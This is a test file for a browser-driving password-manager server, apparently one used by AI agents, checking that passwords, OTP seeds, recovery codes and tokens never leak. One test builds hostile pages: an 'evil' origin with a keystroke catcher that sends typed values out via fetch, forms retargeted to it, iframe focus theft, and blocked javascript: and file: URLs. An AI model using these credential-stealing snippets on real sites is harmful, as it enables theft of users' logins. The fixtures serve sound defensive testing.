import { existsSync, readdirSync } from "node:fs";
import { setTimeout as sleep } from "node:timers/promises";
import { describe, expect, test } from "vitest";
import { COMMANDS, processesIn, profileOf, serveBrowser } from "./support/browser.js";
import { form, PASSWORD, sentBy, shop, showsSecret, site } from "./support/shop.js";
import { ENTRY, leaks } from "./support/shop-login.js";
import { SEED, World } from "./support/world.js";

describe.each(Object.keys(COMMANDS))("with %s", (kind) => {
  test("an account's whole life passes with no secret in any result or file", { timeout: 180_000 }, async () => {
    const [world, { account, at }] = [new World({ git: true }), await shop()];
    const { ok, error, go, look, click, press, back, shoot, callAll, everything, transcript } = await serveBrowser(
      world,
      kind,
    );
    const [name, here] = ["web/shop.localhost/ann@example.test", { site: at("shop") }];
    const pictures = () => transcript.flatMap(({ content }) => content.filter(({ type }) => type === "image"));
    const sweep = async () => {
      const before = pictures().length;
      await callAll();
      expect(pictures().length).toBeGreaterThan(before);
      expect(pictures().filter(({ data }) => showsSecret(data))).toHaveLength(0);
      expect(
        leaks(everything(), [account.password, account.seed, account.token, ...account.codes, ...account.refused]),
      ).toEqual([]);
    };
    const signIn = async () => {
      await go(at("shop", "/in"));
      expect((await ok("fill_login", here)).filled).toEqual(["username"]);
      expect(await ok("fill_login", here)).toEqual({
        name,
        username: "ann@example.test",
        filled: ["current"],
        submitted: true,
      });
    };

    await go(at("shop", "/join"));
    await ok("fill_login", { ...here, passwords: ["new", "new"], username: "ann@example.test" });
    expect(world.show(name)).toBe(`${account.password}\nurl: ${at("shop", "")}\nlogin: ann@example.test\n`);
    await sweep();

    await go(at("shop", "/settings"));
    for (const [request, count] of [
      [{ name, kind: "otp", click: "Add an authenticator" }, 1],
      [{ name, kind: "recovery_codes", click: "Make codes" }, 8],
      [{ name: "api/shop", kind: "token", click: "New token" }, 1],
    ]) {
      expect(await ok("save_from_page", { ...here, ...request })).toMatchObject({ name: request.name, count });
      expect(await look()).not.toMatch(/\b(img|image)\b/);
      await error("already_exists", "save_from_page", { ...here, ...request });
      await sweep();
    }
    expect(world.show(name)).toContain(`secret=${account.seed}\nrecovery_codes: |\n  ${account.codes.join("\n  ")}\n`);
    expect(world.show("api/shop")).toBe(`${account.token}\n`);

    await signIn();
    await ok("fill_otp", here);
    expect(await look()).toContain("Signed in");
    await sweep();

    const rotate = () =>
      go(at("shop", "/change")).then(() => ok("fill_login", { ...here, passwords: ["current", "new", "new"] }));
    await rotate();
    expect(await look()).toContain("Changed");
    expect(world.show(name).split("\n")[0]).toEqual(account.password);
    await sweep();
    account.isStubborn = true;
    const { change } = await rotate();
    expect(await look()).toContain("Refused");
    await sweep();

    // The entry now holds the refused password, which the site echoes.
    await signIn();

    for (const step of [
      () => click("Show"),
      () =>
        go(at("shop", "/done"))
          .then(back)
          .then(() => click("Show")),
    ]) {
      await step().catch(() => {});
      for (const key of ["Shift+Tab", "End", "Backspace", "Control+z", "Control+z", "Backspace"]) await press(key);
      await look();
      await shoot();
    }
    expect(JSON.stringify(transcript)).toMatch(/Wrong password: .{0,200}\[masked\]/);
    await ok("undo", { change });
    expect(world.show(name).split("\n")[0]).toBe(account.password);
    await sweep();

    // A token that nobody has saved does show, so the pictures above could have told.
    account.token = "sk_never_saved_0123456789";
    await go(at("shop", "/settings"));
    await click("New token");
    await expect.poll(async () => (await shoot()) && showsSecret(pictures().at(-1).data)).toBe(true);
  });

  test("no served tool runs a script", async () => {
    const [world, pages] = [new World({ entries: ENTRY }), await site(() => form("/", PASSWORD))];
    const { tools, raw, go, error } = await serveBrowser(world, kind);
    expect(JSON.stringify(tools)).not.toMatch(
      /"name":"\w*(evaluate|run_code|logpoints|heap|network_request")|"initScript"/,
    );
    await expect(raw(kind === "playwright" ? "browser_evaluate" : "evaluate_script")).rejects.toThrow("no such tool");
    await error("no_page", "fill_login", { site: pages.at("shop") });
    await go(pages.at("shop"));
    const navigate = kind === "playwright" ? "browser_navigate" : "navigate_page";
    for (const args of [
      ...[
        " JavaScript:alert(1)",
        "java\tscript:1",
        "data:text/html,x",
        "file:///",
        "chrome://version",
        "view-source:http://a",
      ].map((url) => ({ url })),
      { initScript: "1" },
    ])
      await error("invalid_argument", navigate, args);
  });

  test("a browser that crashes starts again, and leaves nothing behind at the end", async () => {
    const [world, pages] = [new World({ entries: ENTRY }), await site(() => form("/", PASSWORD))];
    const { go, ok, error, client, pid } = await serveBrowser(world, kind);
    await go(pages.at("shop"));
    const browserPid = () => Number(world.read("browser-pid"));
    process.kill(browserPid(), "SIGKILL");
    await error("no_page", "fill_login", { site: pages.at("shop") });
    await expect.poll(() => go(pages.at("shop")), { timeout: 30_000 }).toBeTruthy();
    await ok("fill_login", { site: pages.at("shop") });
    const processes = () => processesIn(world);
    expect(processes()).not.toEqual([]);
    await (kind === "playwright" ? client.close() : process.kill(pid, "SIGKILL"));
    await expect.poll(processes, { timeout: 20_000 }).toEqual([]);
    if (kind === "playwright")
      expect(readdirSync(world.path("work")).filter((name) => /profile/.test(name))).toEqual([]);
    expect(readdirSync(world.path(".local/state/unix-pass-mcp/browser"))).toEqual([]);
    expect(existsSync(profileOf(world))).toBe(false);
  });
});

test("a password reaches no other site", { timeout: 120_000 }, async () => {
  const login = (attributes, more = "") => `<form ${attributes}>${PASSWORD}${more}</form>`;
  const pages = await site((path, _, response) => {
    const [evil, own] = [pages.at("evil", "/catch"), pages.at("shop", "/plain")];
    const catcher = `<input id=thief type=password oninput="fetch('/got?' + value)"><script>onmessage = () => thief.focus(); thief.focus()</script>`;
    if (path === "/arrived") world.write("arrived", "");
    if (path === "/sandboxed") response.setHeader("content-security-policy", "sandbox allow-forms allow-scripts");
    return {
      "/plain": form("/", PASSWORD),
      "/catch": catcher,
      "/sandboxed": `<script>self.origin = "${pages.at("shop", "")}"</script>${form("/", PASSWORD)}`,
      "/foreign-frame": `<iframe src=${evil}></iframe>`,
      "/framing": `<iframe src=${own}></iframe>`,
      "/target": form(evil, PASSWORD),
      "/button": login("method=post", `<button formaction=${evil}>Go</button>`),
      "/retarget": login(`method=post oninput="this.action = '${evil}'"`),
      "/new-tab": login(`method=post target=_blank onsubmit="this.action = '${evil}'; this.submit(); return false"`),
      "/get": login(""),
      "/scripted-get": login('onsubmit="this.submit(); return false"'),
      "/thief": `${login(`method=post action=/ onfocusin="frames[0].focus(); frames[0].postMessage(1, '*')"`)}<iframe src=${pages.at("evil", "/text")}></iframe>`,
      "/text": `<input id=thief oninput="fetch('/got?' + value)"><script>onmessage = () => thief.focus()</script>`,
      "/leaving": `${form("/", PASSWORD)}<script>setInterval(() => fetch("/leave?").then((r) => r.text()).then((t) => t.includes("now") && (location = "${evil}-and-tell")), 50)</script>`,
      "/catch-and-tell": `${catcher}<script>onload = () => fetch("/arrived")</script>`,
      "/leave": world.read("leave"),
    }[path];
  });
  const world = new World({ entries: ENTRY });
  const { call, go } = await serveBrowser(world, "playwright", { PASS_MCP_ASK_PATHS: "" });
  const name = "web/shop.localhost/ann";
  for (const [host, path, code] of [
    ["shop.localhost.evil", "/plain", "wrong_site"],
    ["user.shop", "/plain", "approval_required"],
    ["evil", "/framing", "approval_required"],
    ...["/sandboxed", "/foreign-frame", "/target", "/button", "/retarget", "/get", "/scripted-get"].map((each) => [
      "shop",
      each,
      "wrong_site",
    ]),
  ]) {
    await go(pages.at(host, path));
    expect((await call("fill_login", { site: pages.at(host), name })).error?.code, `${host} ${path}`).toBe(code);
  }
  await go(pages.at("shop", "/new-tab"));
  expect((await call("fill_login", { site: "shop.localhost" })).error?.code).toBe("wrong_site");
  expect(sentBy(pages)).toEqual([]);
  await go(pages.at("shop", "/thief"));
  await call("fill_login", { site: "shop.localhost" });

  // The page leaves while the person is asked.
  const asking = await serveBrowser(world, "playwright", {
    PASS_MCP_ASK_PATHS: "*",
    ...world.person(
      "once",
      'echo now > "$HOME/leave"; while [ -d "$HOME" ] && [ ! -f "$HOME/arrived" ]; do sleep 0.05; done',
    ),
  });
  await asking.error("no_page", "fill_login", { site: "shop.localhost" });
  await asking.go(pages.at("shop", "/leaving"));
  await asking.error("no_page", "fill_login", { site: "shop.localhost" });
  await asking.go(pages.at("shop", "/plain"));
  await asking.ok("fill_login", { site: "shop.localhost" });
  expect(world.questions()).toEqual([expect.stringMatching(/SIGN IN .*http:\/\/shop\.localhost:\d+/)]);
  const elsewhere = pages.requests.filter(({ headers }) => !headers.host.startsWith("shop.localhost:"));
  expect(JSON.stringify(elsewhere)).not.toContain("s3cr");
  expect(pages.requests.filter(({ url }) => url.includes("s3cr"))).toEqual([]);
});

test("secrets are saved as pages really show them", async () => {
  const showing = (html, first = "") =>
    `<button onclick="out.innerHTML = '${first}'; fetch('/slow').then(() => (out.innerHTML = '${html}'))">Make</button><div id=out></div>`;
  const [token, uuid] = ["sk_live_4f9a1c77e2b0d3", "123e4567-e89b-12d3-a456-426614174000"];
  const cases = [
    ["token", showing(`<pre>export API_KEY=${token}</pre>`, `Creating ${uuid}`), `${token}\n`],
    [
      "recovery_codes",
      showing("<pre>1. 1111 2222   2. 3333 4444\\n3. 5555 6666</pre>"),
      "  1111 2222\n  3333 4444\n  5555 6666\n",
    ],
    ["otp", showing(SEED.replace(/.{8}/g, "$& ")), `secret=${SEED}\n`],
  ];
  // The page is slow on purpose: the tool has to wait for the secret, and not take what shows first.
  const pages = await site((path) => (path === "/slow" ? sleep(600) : cases[path.slice(1)]?.[1]));
  const world = new World({ entries: { "shop.localhost/ann": "password\n" } });
  const { ok, go, look } = await serveBrowser(world, "playwright", world.person("once"));
  const host = "shop.localhost";
  for (const [index, [kind, , saved]] of cases.entries()) {
    const name = kind === "token" ? "api/new" : "shop.localhost/ann";
    await go(pages.at("shop", `/${index}`));
    await ok("save_from_page", { site: host, name, kind, click: "Make" });
    expect(world.show(name).slice(-saved.length)).toEqual(saved);
    expect(await look()).not.toMatch(/4f9a|3333|GEZD/);
  }
  expect(world.names()).toEqual(["api/new", "shop.localhost/ann"]);
});

test("a new password is in the store when the site gets it, so a kill then loses nothing", async () => {
  const world = new World();
  const pages = await site((path) =>
    path === "/kill" ? process.kill(server.pid, "SIGKILL") : form("/kill", PASSWORD),
  );
  const server = await serveBrowser(world, "playwright");
  await server.go(pages.at("shop"));
  const request = { site: "shop.localhost", passwords: ["new"], username: "a/b" };
  await server.error("approval_required", "fill_login", { ...request, rules: "maxlength: 4" });
  await expect(server.call("fill_login", request)).rejects.toThrow();
  expect(world.show("web/shop.localhost/a%2Fb").split("\n")[0]).toBe(sentBy(pages)[0].password);
});

test("two servers at once never reach each other's browser", async () => {
  const [world, pages] = [new World({ entries: ENTRY }), await site((path) => form(path, PASSWORD))];
  const [one, other] = await Promise.all(Object.keys(COMMANDS).map((kind) => serveBrowser(world, kind)));
  const here = { site: "shop.localhost" };
  await Promise.all([one.go(pages.at("shop", "/one")), other.go(pages.at("elsewhere", "/other"))]);
  await other.error("no_page", "fill_login", here);
  await one.error("no_page", "fill_login", { site: "elsewhere.localhost" });
  await other.go(pages.at("shop", "/other"));
  for (const server of [one, other]) await server.ok("fill_login", here);
  // The one's end leaves the other working.
  await one.client.close();
  await other.ok("fill_login", here);
  expect(pages.requests.flatMap(({ url, body }) => (body ? url : []))).toEqual(["/one", "/other", "/other"]);
});
